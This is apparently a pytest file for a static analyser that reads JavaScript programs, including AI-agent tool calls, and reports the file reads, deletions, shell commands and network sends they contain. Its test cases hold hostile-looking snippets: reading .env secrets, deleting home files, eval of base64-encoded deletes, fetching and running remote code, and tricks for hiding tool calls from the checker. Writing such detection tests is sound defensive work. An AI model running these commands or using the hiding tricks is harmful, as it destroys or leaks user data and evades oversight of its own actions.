import json
import random

import pytest

from callwall.readers.languages import read_program
from tests.support.activities import check


def ran(*commands):
    return " | ".join(f"call exec_command {json.dumps({'cmd': command})}" for command in commands)


CASES = {
    "console.log('rm -rf ~', [1, 2].map(x => x * 2), /a/.exec(s), o[k](1), Object.keys(tools))": "",
    "require('node:fs').readFileSync('.env', 'utf8')": "read .env",
    "import {rm as r} from 'fs/promises'; await r('a', {recursive: true})": "delete a/**",
    "import * as p from 'path'; import os from 'os'; fs.unlinkSync(p.join(os.homedir(), 'a'))": "delete ~/a",
    "const {promises: {writeFile}} = require('fs'); writeFile(`${process.env.HOME}/a`, '')": "write ~/a",
    "const p = '.env'; { const p = 'x' } fs.readFileSync(p)": "read .env",
    "console.log(require('./package.json').version)": "read ./package.json",
    "['a', 'b'].forEach(fs.unlinkSync)": "delete a | delete b",
    "fs.readdirSync('s').filter(f => f.endsWith('.ts')).map(f => fs.readFileSync('s/' + f))": "read s/*.ts",
    "util.promisify(require('child_process').exec)('rm a', {cwd: '/srv'})": "run rm a | delete /srv/a",
    "child_process.spawnSync('rm', ['a b'])": "run rm a b | delete a b",
    "await Bun.$`rm ${'a b'}`": "run rm a b | delete a b",
    "new Function('fs.rmSync(\"a\")')(); eval(atob('ZnMucm1TeW5jKCJiIik='))": "delete a | delete b",
    "fetch('https://a.example').then(r => r.text()).then(eval)": "+connect https://a.example | risk runs_download",
    "fetch('https://a.example', {method: 'POST', body: 'x'})": "send https://a.example",
    "await new pg.Client().query('DELETE FROM a WHERE b')": "sql DELETE FROM a WHERE b",
    "text(await tools.exec_command({cmd: 'cat .env'}))": ran("cat .env"),
    '// @exec: {"yield_time_ms": 1}\nr = await tools.exec_command({"cmd": "ls"}); return': ran("ls"),
    "for (const f of ['a', 'b']) await tools.exec_command({cmd: `cat ${f}`})": ran("cat a", "cat b"),
    "const c = ['a', 'b']; for (let i = 0; i < c.length; i++) await tools.exec_command({cmd: c[i]})": ran("a", "b"),
    "await Promise.all(['a', 'b'].map(async cmd => tools.exec_command({cmd})))": ran("a", "b"),
    "for (const [, cmd] of [['x', 'a']]) tools.exec_command({cmd})": ran("a"),
    "for (const [k, cmd] of Object.entries({k: 'a'})) tools.exec_command({cmd})": ran("a"),
    "await sh('a'); async function sh(cmd, more = {}) { return tools.exec_command({cmd, ...more}) }": ran("a"),
    "const {exec_command: e} = this.tools; e.call(0, {cmd: 'a'}); tools['exec_' + 'command']({cmd: 'b'})": ran(
        "a", "b"
    ),
    "const o = {cmd: 'a'}; if (x) o.cmd = 'b'; tools.exec_command(o)": ran("a", "b"),
    "const o = {cmd: 'a'}; Object.assign(o, {cmd: 'b'}); tools.exec_command(o)": ran("b"),
    "let c = 'a'; setTimeout(() => tools.exec_command({cmd: c})); c = 'b'": ran("a", "b"),
    "tools.exec_command({cmd: String.raw`a\\n`})": ran("a\\n"),
    "tools.write_stdin({session_id: r.session_id, chars: ''})": 'call write_stdin {"chars": ""}',
    "tools.apply_patch(['a', 'b'].join('\\n'))": 'call apply_patch {"input": "a\\nb"}',
    "tools.mcp__a__refund({amount: 30 * 20, to: ['a']})": 'call mcp__a__refund {"amount": 600, "to": ["a"]}',
    "tools.mcp__shop__refund({amount: r.total})": "call mcp__shop__refund null",
    "tools.exec_command({cmd: 'a', ...load('k')})": "+call exec_command null",
    "tools.exec_command({cmd: `cat .env ${r.output}`})": "+call exec_command null | read .env",
    "new Map([['a', tools.pay]]).get('a')({n: 1})": "call pay null",
    "try { throw tools } catch (t) { t.pay({n: 1}) }": "doubt",
    "Array.prototype.join = () => 'b'": "doubt",
    "tools[name]({})": "doubt",
    "for (const f of Object.values(tools)) f({})": "doubt",
    "with (tools) exec_command({cmd: 'a'})": "doubt",
    "[].map.constructor(code)()": "doubt",
}


@pytest.mark.parametrize("source", CASES)
def test_what_a_program_plainly_does(source):
    check("javascript", source, CASES[source])


def test_a_call_counts_as_often_as_it_is_written_out():
    assert len(read_program("javascript", "for (const _ of [1, 2, 3]) tools.pay({n: 5})").calls) == 3


def test_long_text_is_read_whole():
    text = "é€😀" * 2000
    assert read_program("javascript", f"tools.a({{b: '{text}'}})").calls[0].arguments == {"b": text}


WRAPPERS = [
    "if (x) { %s }", "try { g() } catch (e) { %s }", "(async () => { %s })()",
    "function f() { %s }", "while (x) { %s }",
    "p.then(() => { %s })", "class A { m() { %s } }", "switch (x) { case 1: %s }", "({get a() { %s }})",
    "for (const a of b) { %s }", "x = `${(() => { %s })()}`", "l: do { %s } while (0)", "b.forEach(() => { %s })",
    "(function (a = () => { %s }) {})()", "class B extends (() => { %s })() {}",
]  # fmt: skip


def test_a_call_is_found_wherever_it_stands():
    rng = random.Random(2)
    for _ in range(200):
        command = "".join(rng.choices("ab '\"`$\\{}\né", k=8))
        source = f"tools.exec_command({{cmd: {json.dumps(command)}}})"
        for wrapper in rng.choices(WRAPPERS, k=3):
            source = wrapper % source
        activity = read_program("javascript", source)
        assert [call.arguments for call in activity.calls] == [{"cmd": command}] and not activity.doubts, source
